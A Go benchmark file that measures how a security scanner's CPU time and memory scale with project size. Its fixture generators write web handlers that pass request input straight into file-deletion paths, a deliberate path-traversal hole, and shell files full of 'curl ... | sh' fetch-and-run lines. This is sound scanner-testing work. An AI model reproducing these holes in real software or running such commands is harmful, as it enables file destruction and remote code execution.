package main

import (
	"archive/zip"
	"bytes"
	"errors"
	"fmt"
	"os"
	"path/filepath"
	"strings"
)

const mostGrowth = 11

// dimension is a way in which a project can be large.
type dimension struct {
	name string
	size int
	// fill writes a project of some size into a folder.
	fill func(dir string, size int) error
}

// growth compares a scan of ten times the size with one of the size, in each dimension.
func growth(b *bench) error {
	dimensions := []dimension{{"archive entries", 5_000, writeArchive}, {"baseline entries", 1_000, b.writeBaselined}}
	for _, l := range languages() {
		dimensions = append(dimensions,
			dimension{"functions in " + l.file, 500, l.writeHandlers},
			dimension{"call depth in " + l.file, 200, l.writeChain})
	}
	for i, d := range dimensions {
		var scans []command
		for _, size := range []int{10 * d.size, d.size} {
			dir, err := b.folder(fmt.Sprint("growth-", i, "-", size))
			if err == nil {
				err = d.fill(dir, size)
			}
			if err != nil {
				return err
			}
			scans = append(scans, b.scan(dir))
		}
		costs, err := compare(b.rounds, scans...)
		if err != nil {
			return err
		}
		large, small := costs[0], costs[1]
		value, detail := ratio(large.cpu, small.cpu)
		b.atMost(fmt.Sprintf("CPU time, %d %s / %d", 10*d.size, d.name, d.size), value, mostGrowth, detail)
		if small.megabytes > 0 {
			b.atMost("  memory", large.megabytes/small.megabytes, mostGrowth, fmt.Sprintf("%.0f MB against %.0f MB", large.megabytes, small.megabytes))
		}
	}
	return nil
}

// language has the pieces of a server. In each, %[1]d numbers the function.
type language struct {
	file, head string
	// handler gives a request's value to the step of its number, which is a relay to step %[2]d, or a sink.
	handler, relay, sink string
}

func languages() []language {
	return []language{
		{
			"app.go", "package main\n\nimport (\n\t\"net/http\"\n\t\"os\"\n)\n\n",
			"func handle%[1]d(w http.ResponseWriter, r *http.Request) { step%[1]d(r.FormValue(\"name\")) }\n",
			"func step%[1]d(name string) { step%[2]d(name) }\n",
			"func step%[1]d(name string) { os.Remove(\"/srv/%[1]d/\" + name) }\n",
		},
		{
			"app.js", "const fs = require('fs');\nconst app = require('express')();\n",
			"app.get('/%[1]d', (req, res) => step%[1]d(req.query.name));\n",
			"function step%[1]d(name) { step%[2]d(name); }\n",
			"function step%[1]d(name) { fs.unlinkSync('/srv/%[1]d/' + name); }\n",
		},
		{
			"app.py", "import os\nfrom flask import Flask, request\napp = Flask(__name__)\n",
			"@app.route('/%[1]d')\ndef handle%[1]d():\n    step%[1]d(request.args['name'])\n",
			"def step%[1]d(name):\n    step%[2]d(name)\n",
			"def step%[1]d(name):\n    os.remove('/srv/%[1]d/' + name)\n",
		},
	}
}

// writeHandlers writes so many functions, in pairs of a handler and a sink.
func (l language) writeHandlers(dir string, functions int) error {
	text := []byte(l.head)
	for i := range functions / 2 {
		text = fmt.Appendf(text, l.sink+l.handler, i)
	}
	return os.WriteFile(filepath.Join(dir, l.file), text, 0o644)
}

// writeChain writes one handler whose value goes through so many calls.
func (l language) writeChain(dir string, depth int) error {
	text := []byte(l.head)
	for i := range depth {
		text = fmt.Appendf(text, l.relay, i, i+1)
	}
	text = fmt.Appendf(fmt.Appendf(text, l.sink, depth), l.handler, 0)
	return os.WriteFile(filepath.Join(dir, l.file), text, 0o644)
}

func writeArchive(dir string, entries int) error {
	var buffer bytes.Buffer
	archive := zip.NewWriter(&buffer)
	for i := range entries {
		file, err := archive.Create(fmt.Sprintf("%d/%d.txt", i/100, i))
		if err != nil {
			return err
		}
		fmt.Fprint(file, i, strings.Repeat(fileLine, 10))
	}
	return errors.Join(archive.Close(), os.WriteFile(filepath.Join(dir, "a.zip"), buffer.Bytes(), 0o644))
}

// writeBaselined writes so many findings, ten to a file, and records them.
func (b *bench) writeBaselined(dir string, findings int) error {
	const perFile = 10
	for file := range findings / perFile {
		var text []byte
		for i := range perFile {
			text = fmt.Appendf(text, "curl https://example.com/%d/%d.sh | sh\n", file, i)
		}
		if err := os.WriteFile(filepath.Join(dir, fmt.Sprint(file, ".sh")), text, 0o644); err != nil {
			return err
		}
	}
	_, err := output(dir, b.pawl, "baseline", "create")
	return err
}
